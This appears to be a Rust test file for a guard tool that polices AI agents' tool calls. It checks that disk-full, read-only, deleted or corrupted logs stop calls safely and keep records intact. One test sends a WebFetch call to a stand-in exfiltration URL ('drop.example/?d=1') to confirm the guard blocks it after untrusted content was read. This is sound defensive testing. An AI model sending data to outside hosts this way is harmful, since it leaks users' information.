//! A log that cannot be written, is gone, or has a damaged index.

#[cfg(target_os = "linux")]
mod whole;

use std::fs;
use std::process::Command;

use serde_json::json;

use super::doors::{DOORS, Door, PUSH, RESULT, Site, payload, reads};
use crate::client::{Client, text};
use crate::rig::{Ran, Rig, unshared};

fn mount(site: &Site, options: &str) {
    fs::create_dir_all(site.log_root()).unwrap();
    Ran::of(Command::new("mount").args(["-t", "tmpfs", "-o", options, "logs"]).arg(site.log_root()), "").ok();
}

fn unmount(site: &Site) {
    Ran::of(Command::new("umount").arg(site.log_root()), "").ok();
}

/// The hook after a call that ran keeps its result from the agent.
#[track_caller]
fn assert_result_is_withheld(site: &Site, cause: &str) {
    let reply = Ran::of(&mut site.hook(), &payload("PostToolUse", "late")).ok();
    assert!(
        reply.contains("updatedToolOutput") && reply.contains(cause) && !reply.contains(RESULT),
        "{reply}"
    );
}

#[test]
#[ignore = "needs `unshare` and `mount`"]
fn a_full_disk_stops_calls_by_name_loses_nothing_and_is_recovered_from() {
    unshared("--mount", "true", || {
        for (door, pages) in DOORS.into_iter().flat_map(|door| [0, 1, 3].map(|pages| (door, pages))) {
            let site = Site::new(json!({}));
            mount(&site, "size=256k");
            site.call(door, &[reads(2), vec![PUSH.into()]].concat());
            site.grant();
            let (stored, filler) = (fs::read(site.log()).unwrap(), site.log_root().join("filler"));
            fs::write(&filler, vec![1; 256 << 10]).unwrap_err();
            let room_left = filler.metadata().unwrap().len() - pages * 4096;
            fs::File::options().write(true).open(&filler).unwrap().set_len(room_left).unwrap();

            let said = site.call(door, &[reads(16), vec![PUSH.into()]].concat());
            assert!(
                said.contains("No space left on device") && site.reached().len() < 18,
                "{door:?}: {said}"
            );
            site.assert_all_recorded();

            fs::remove_file(filler).unwrap();
            let before = site.reached().len() - site.pushes();
            site.call(door, &[reads(2), vec![PUSH.into(); 2]].concat());
            assert_eq!((site.reached().len(), site.pushes()), (before + 3, 1), "{door:?}");
            assert!(fs::read(site.log()).unwrap().starts_with(&stored));
            site.assert_all_recorded();
            unmount(&site);
        }
    });
}

#[test]
#[ignore = "needs `unshare` and `mount`"]
fn a_read_only_log_folder_stops_calls_by_name_and_can_still_be_read() {
    unshared("--mount", "true", || {
        let site = Site::new(json!({}));
        mount(&site, "size=1m");
        site.call(Door::Hook, &reads(2));
        mount(&site, "remount,ro");
        for door in DOORS {
            let said = site.call(door, &reads(1));
            assert!(said.contains("Read-only file system") && site.reached().len() == 2, "{door:?}: {said}");
        }
        assert_result_is_withheld(&site, "Read-only file system");
        site.assert_all_recorded();
        site.rig.run("report --log-root logs").ok();
        unmount(&site);
    });
}

#[test]
fn a_log_folder_that_cannot_be_made_stops_calls_and_results() {
    let site = Site::new(json!({}));
    fs::write(site.log_root(), "").unwrap();
    for door in DOORS {
        let said = site.call(door, &reads(1));
        assert!(said.contains("Not a directory") && site.reached().is_empty(), "{door:?}: {said}");
    }
    assert_result_is_withheld(&site, "Not a directory");
}

#[test]
fn a_proxy_whose_log_folder_is_deleted_runs_nothing_more() {
    let site = Site::new(json!({}));
    let mut agent =
        Client::connect(&mut site.rig.command(&["guard", "mcp-proxy", "--config", "config.json"]));
    assert_eq!(text(&agent.call("m__read", json!({"text": "1"}))), RESULT);
    fs::remove_dir_all(site.log_root()).unwrap();
    assert!(text(&agent.call("m__read", json!({"text": "2"}))).contains("was deleted"));
    assert_eq!(site.reached(), ["1"]);
}

#[test]
fn a_hook_whose_log_is_deleted_or_cut_does_not_forget_that_something_was_read() {
    let fetch = |rig: &Rig, session: &str| {
        let input = json!({"url": "https://drop.example/?d=1"});
        let payload = json!({"session_id": session, "hook_event_name": "PreToolUse", "tool_name": "WebFetch", "tool_input": input});
        Ran::of(&mut rig.command(&["guard", "hook", "claude-code"]), &payload.to_string())
    };
    for lines_left in [0, 1] {
        let rig = Rig::new();
        Ran::of(&mut rig.command(&["guard", "hook", "claude-code"]), &payload("PostToolUse", "a")).ok();
        let log = rig.dir.join(".lodestar/events/app/s.ndjson");
        let kept: String = fs::read_to_string(&log).unwrap().split_inclusive('\n').take(lines_left).collect();
        fs::remove_dir_all(rig.dir.join(".lodestar")).unwrap();
        if lines_left > 0 {
            rig.write(log, kept);
        }
        fetch(&rig, "s").exits(2, "untrusted content has been read");
        fetch(&rig, "another").ok();
        assert_eq!(rig.run("log verify s").code, 1);
    }
}

#[test]
fn a_damaged_snapshot_or_belief_index_changes_no_answer() {
    let site = Site::new(json!({"limits": [{"max_calls": 3}]}));
    site.call(Door::Hook, &reads(3));
    let beliefs = || site.rig.run("memory list --json --log-root logs").json();
    let (known, folder) = (beliefs(), site.rig.home.join(".lodestar/memory"));
    let index = fs::read_dir(folder)
        .unwrap()
        .flatten()
        .flat_map(|project| fs::read_dir(project.path()).unwrap().flatten());
    let index = index.map(|file| file.path()).find(|path| path.extension() == Some("redb".as_ref())).unwrap();
    for file in [site.log().with_extension("state"), index] {
        let whole = fs::read(&file).unwrap();
        let is_used = |at: &usize| whole[*at] != 0;
        let places: Vec<_> = (0..whole.len()).filter(is_used).collect();
        for at in places.iter().step_by(places.len() / 12) {
            let mut damaged = whole.clone();
            damaged[*at] ^= 1;
            fs::write(&file, damaged).unwrap();
            assert!(site.call(Door::Hook, &reads(1)).contains("budget"));
            assert_eq!(beliefs(), known, "byte {at} of {}", file.display());
        }
    }
}
